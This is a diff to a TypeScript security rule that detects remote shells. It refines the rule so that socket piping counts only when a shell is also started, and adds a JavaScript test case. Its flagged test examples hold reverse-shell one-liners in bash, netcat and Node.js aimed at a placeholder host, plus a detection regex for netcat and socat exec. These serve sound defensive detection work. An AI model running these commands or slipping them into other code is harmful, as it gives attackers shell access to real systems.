@@ -1,9 +1,10 @@
-import { python, shell } from "../examples";
+import { javascript, python, shell } from "../examples";
 import { comesFrom } from "../flow/value";
 import type { SecurityRule } from "../rule";
 
 const SHELL_OVER_NETWORK =
   /^(?:(?:nc|ncat|netcat)\b.{0,200} (?:-[a-z]{0,4}[ec]|--(?:sh-)?exec) |socat .{0,200}\b(?:exec|system):)/i;
+const MAY_BE_A_SHELL = /^(?:(?:ba|z|da)?sh|cmd|powershell|pwsh|\$\{_\})$/;
 const DETAIL = "A shell is connected to a network socket.";
 
 export const remoteShell: SecurityRule = {
@@ -18,6 +19,10 @@ export const remoteShell: SecurityRule = {
     flags: [
       shell("bash -i >& /dev/tcp/relay.invalid/4444 0>&1"),
       shell("nc relay.invalid 4444 -e /bin/sh"),
+      javascript(
+        'const link = require("net").connect(4444, "relay.invalid");',
+        'link.pipe(require("child_process").spawn("/bin/sh").stdin);',
+      ),
       python(
         "import os, socket",
         "s = socket.socket()",
@@ -27,6 +32,7 @@ export const remoteShell: SecurityRule = {
     ],
     allows: [
       shell("nc -z localhost 5432"),
+      javascript('const upstream = require("net").connect(8080, "localhost");', "client.pipe(upstream);"),
       shell("echo > /dev/tcp/localhost/8080"),
       python("import os", "os.dup2(log.fileno(), 1)"),
     ],
@@ -35,8 +41,7 @@ export const remoteShell: SecurityRule = {
     if (action.type === "interpret")
       return comesFrom(action.code, "socket") ? { detail: "What arrives on a network socket is run." } : null;
     if (action.type === "call")
-      return action.name === "socket.pipe" ||
-        (action.name === "os.dup2" && action.args.some((value) => comesFrom(value, "socket")))
+      return action.name === "os.dup2" && action.args.some((value) => comesFrom(value, "socket"))
         ? { detail: DETAIL }
         : null;
     if (action.type !== "run") return null;
@@ -51,8 +56,25 @@ export const remoteShell: SecurityRule = {
           : [],
       ),
     );
-    return actions.flatMap(({ type, place }) =>
-      type === "request" && shells.has(`${place.file} ${place.line}`) ? { detail: DETAIL, at: place } : [],
+    // A proxy pipes sockets too, but starts no shell.
+    const filesWithShells = new Set(
+      actions.flatMap((action) =>
+        action.type === "run" && MAY_BE_A_SHELL.test(action.program) ? action.place.file : [],
+      ),
     );
+    return actions.flatMap((action) => {
+      const { type, place } = action;
+      const isJoined =
+        type === "call"
+          ? action.name === "socket.pipe" && filesWithShells.has(place.file)
+          : type === "request" && shells.has(`${place.file} ${place.line}`);
+      return isJoined ? { detail: DETAIL, at: place } : [];
+    });
   },
+  inWords: [
+    {
+      detail: "The agent is told to open a shell to the network.",
+      likely: ["remoteShell + run all", "remoteShell + stranger|us + !write|read|run|contact|put"],
+    },
+  ],
 };
